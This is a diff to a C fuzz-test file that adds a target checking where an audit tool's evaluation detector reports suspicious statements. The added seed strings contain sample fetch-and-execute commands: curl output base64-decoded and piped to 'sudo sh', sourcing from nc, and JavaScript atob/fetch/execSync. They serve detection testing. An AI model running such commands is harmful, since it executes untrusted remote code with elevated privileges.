@@ -4,6 +4,7 @@
 #include "git/line_diff.h"
 #include "project/git_config.h"
 #include "target.h"
+#include "workflow/audit/attribution/evaluated_text.h"
 #include "workflow/audit/collect/hardcoded_paths.h"
 #include "workflow/audit/collect/source_text.h"
 #include "workflow/audit/credentials/tokens.h"
@@ -141,6 +142,22 @@ static void source_texts(const struct input *in)
 	REQUIRE(!shell || strcmp(shell, "sh") == 0 || strcmp(shell, "bash") == 0);
 }
 
+/* A statement that is found lies in the script, on the line that is named. */
+static void evaluated_texts(const struct input *in)
+{
+	for (int is_shell = 0; is_shell < 2; is_shell++) {
+		const struct evaluation found = find_evaluation(in->text, is_shell);
+		const char *line = in->text;
+
+		if (found.origin == ORIGIN_NONE)
+			continue;
+		for (size_t i = 1; i < found.line; i++)
+			line = next_line(line);
+		REQUIRE(found.statement.at >= line &&
+			slice_end(found.statement) <= next_line(line));
+	}
+}
+
 static int count_setting(void *count, const char *key, const char *value)
 {
 	REQUIRE((*(size_t *)count)++ > 0 ||
@@ -199,6 +216,9 @@ const struct fuzz_target audit_targets[] = {
 		  "Run `a b` !`c`\n\n```sh\n$ d <e> \\\n 'f'\n```\n",
 		  "<!-- a -->\n<p style='display:none'><p>b</p></p><script>c</script>\n\n"
 		  "[d]: #\n  (e)\n[f]: g\n\n![h][f] \U000e0041\u200b\u200c\ufe01\U0001f3f4\U000e007f") },
+	{ "evaluated-texts", evaluated_texts,
+	  .seeds = SEEDS("c=\"$(curl u | base64 -d)\" && echo \"${c}\" | sudo sh -s\n. <(nc h)",
+			 "let a = atob(b); fetch(u)\n// c\ncp.execSync(a); exec(compile(d))") },
 	{ "git-settings", git_settings,
 	  .seeds = SEEDS("; c\n[includeIf \"gitdir:\\\"]\"]\n\tpath = a # b\r\n[Core] bare\n"
 			 "hookspath = \"x ;\"\\\n y\n") },
